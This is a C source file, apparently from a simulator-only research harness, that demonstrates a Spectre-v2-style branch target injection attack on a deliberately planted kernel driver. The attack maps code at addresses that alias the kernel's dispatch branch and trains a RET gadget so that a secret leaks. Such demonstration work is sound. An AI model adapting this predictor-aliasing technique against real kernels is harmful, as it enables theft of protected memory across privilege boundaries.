/*
 * The predictors see only the low bits of a branch's address, and store only the low bits of its
 * target. So a copy of the kernel's branch at the same low 32 bits trains the kernel's own entry.
 */
#include <err.h>
#include <fcntl.h>
#include <string.h>
#include <sys/ioctl.h>
#include <sys/mman.h>
#include <sys/wait.h>
#include <unistd.h>

#include "../common/attack.h"
#include "../common/branch.h"
#include "device.h"
#include "m5ops.h"

static int device;
static handler* aliased_dispatch;
static void* aliased_gadget;

/* In a process of its own, so that the secret never enters the attacker's memory. */
static void plant_secret(const struct victim_layout* layout) {
    if (fork() == 0) {
        uint8_t secret[SECRET_BYTES];
        read_secret(secret);
        wp_watch_physical(layout->secret_physical, sizeof secret);
        _exit(write(device, secret, sizeof secret) != sizeof secret);
    }
    int status = 1;
    if (wait(&status) < 0 || status != 0) errx(1, "cannot plant the secret");
}

static void build_aliases(const struct victim_layout* layout) {
    enum { PAGE = 4096, RET = 0xc3 };
    const uintptr_t first_page = (uint32_t)layout->dispatch / PAGE * PAGE;
    /* NOLINTNEXTLINE(performance-no-int-to-ptr): the address itself is the point */
    char* code = mmap((void*)first_page, (size_t)2 * PAGE, PROT_READ | PROT_WRITE | PROT_EXEC,
                      MAP_PRIVATE | MAP_ANONYMOUS | MAP_FIXED_NOREPLACE, -1, 0);
    if (code == MAP_FAILED) err(1, "mmap");
    code += layout->dispatch % PAGE;
    memcpy(code, (const void*)dispatch, (size_t)(dispatch_end - (const char*)dispatch));
    aliased_dispatch = (handler*)code;
    aliased_gadget = memset(code + (layout->gadget - layout->dispatch), RET, 1);
}

static void train(void) { aliased_dispatch(&aliased_gadget, NULL, NULL); }

static long call_kernel(unsigned index) { return ioctl(device, VICTIM_SERVE, index); }

int main(int argc, char** argv) {
    require_simulator();
    struct victim_layout layout = {0};
    device = open("/dev/planted-victim", O_RDWR);
    if (device < 0 || ioctl(device, VICTIM_LAYOUT, &layout) != 0) err(1, "/dev/planted-victim");
    const struct victim_pages* shared =
        mmap(NULL, sizeof *shared, PROT_READ, MAP_SHARED, device, 0);
    if (shared == MAP_FAILED) err(1, "mmap");
    plant_secret(&layout);
    build_aliases(&layout);

    const struct attack attack = {shared->probe, &shared->slot, train, call_kernel};
    return demonstrate(&attack, argc, argv);
}
